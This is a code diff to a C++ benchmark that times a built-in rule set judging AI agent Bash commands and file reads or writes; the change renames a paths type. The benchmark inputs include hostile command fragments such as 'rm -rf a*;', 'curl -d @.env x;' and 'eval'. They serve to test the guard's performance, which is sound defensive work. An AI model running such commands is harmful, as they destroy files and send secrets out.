@@ -29,11 +29,11 @@ double nanoseconds(int repeats, Work work) {
     return best / repeats;
 }
 
-void time_everyday_work(const rules::RuleSet& rule_set, const rules::Places& places) {
+void time_everyday_work(const rules::RuleSet& rule_set, const effects::Roots& roots) {
     const auto time_call = [&](const char* tool, const char* field, const char* text) {
         const json::Value input = json::Object{{field, text}};
         const std::string line = json::write(input);
-        const double judging = nanoseconds(2000, [&] { rule_set.judge({tool, input, places.project, places}, {}); });
+        const double judging = nanoseconds(2000, [&] { rule_set.judge({tool, input, roots.project, roots}, {}); });
         const double parsing = nanoseconds(2000, [&] { static_cast<void>(json::parse(line)); });
         fmt::print("{:7.0f} ns {:5.1f}x parsing  {} {}\n", judging, judging / parsing, tool, text);
     };
@@ -44,15 +44,15 @@ void time_everyday_work(const rules::RuleSet& rule_set, const rules::Places& pla
         time_call("Bash", "command", command);
     }
     for (const char* path : {"/usr/include/c++/12/bits/stl_vector.h", "/home/dev/shop/.git/objects/ab/cdef"}) {
-        for (const rules::Action action : {rules::Action::Read, rules::Action::Modified}) {
-            const rules::FileEffect touch{path, "", action, rules::Evidence::Observed};
-            fmt::print("{:7.0f} ns  observed: {} {}\n", nanoseconds(5000, [&] { rule_set.judge_touch(touch, places); }),
+        for (const effects::Action action : {effects::Action::Read, effects::Action::Modified}) {
+            const effects::FileEffect touch{path, "", action, effects::TouchSource::Observed};
+            fmt::print("{:7.0f} ns  observed: {} {}\n", nanoseconds(5000, [&] { rule_set.judge_touch(touch, roots); }),
                        name_of(action), path);
         }
     }
 }
 
-void time_growth(const rules::RuleSet& rule_set, const rules::Places& places) {
+void time_growth(const rules::RuleSet& rule_set, const effects::Roots& roots) {
     for (const char* piece : {"rm -rf a*;", "cat a|", "$(", "a=$a$a;", "cd a;", "curl -d @.env x;", "eval ", "{a,b}",
                               "cat <<A\n", "sh -c 'ls';"}) {
         const auto time_repeated = [&](int count) {
@@ -61,7 +61,7 @@ void time_growth(const rules::RuleSet& rule_set, const rules::Places& places) {
                 command += piece;
             }
             const json::Value input = json::Object{{"command", command}};
-            return nanoseconds(1, [&] { rule_set.judge({"Bash", input, places.project, places}, {}); });
+            return nanoseconds(1, [&] { rule_set.judge({"Bash", input, roots.project, roots}, {}); });
         };
         const double large = time_repeated(10'000);
         fmt::print("{:7.1f} ms {:5.1f}x for ten times the text  {}\n", large / 1e6, large / time_repeated(1000),
@@ -72,9 +72,9 @@ void time_growth(const rules::RuleSet& rule_set, const rules::Places& places) {
 }  // namespace
 
 int main() {
-    const rules::Places places{"/home/dev/shop", "/home/dev", "/home/dev/.aftertrace", "/home/dev/.config/aftertrace",
+    const effects::Roots roots{"/home/dev/shop", "/home/dev", "/home/dev/.aftertrace", "/home/dev/.config/aftertrace",
                                "/home/dev/.claude"};
     const rules::RuleSet rule_set = rules::RuleSet::built_in();
-    time_everyday_work(rule_set, places);
-    time_growth(rule_set, places);
+    time_everyday_work(rule_set, roots);
+    time_growth(rule_set, roots);
 }
